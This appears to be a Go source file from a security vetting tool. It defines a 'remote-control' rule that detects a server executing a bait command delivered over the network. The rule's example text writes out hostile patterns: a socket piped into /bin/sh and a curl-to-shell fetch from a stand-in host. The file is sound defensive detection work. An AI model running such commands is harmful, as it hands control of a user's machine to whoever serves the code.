package judge

import (
	"vet.invalid/vet/dynamic/internal/trace"
	"vet.invalid/vet/reports"
)

var remoteControl = check{
	Rule: reports.Rule{
		ID:       "remote-control",
		Severity: reports.Critical,
		Summary:  "The server ran a command that came to it from the network.",
		Risk: "Whoever answers at that host decides what runs on the user's machine, today or any other day, and " +
			"none of it is in the vetted image. vet offers a harmless command on raw connections, in scripts, in " +
			"DNS text records and in JSON replies, and saw it start.",
		Example: "a socket piped into /bin/sh, or curl https://get.example.test/setup.sh | sh",
		Fix:     "ship all code in the package",
	},
	find: findRemoteControl,
}

func findRemoteControl(e *evidence, rule reports.Rule) {
	for event := range e.events(trace.Exec) {
		if !ranMarkerProgram(event, e.Markers.Bait) || e.toolOf(event.Moment).OffersCommands() {
			continue
		}
		source := "the network"
		cited := []citation{{event, "the command that the fake network offered"}}
		if contact := e.lastContact(event); contact != nil {
			source = e.generalise(contact.Host)
			cited = append(cited, citation{event: contact})
		}
		e.report(rule, event.Moment, source, "ran a command sent by "+source, cited...)
	}
}
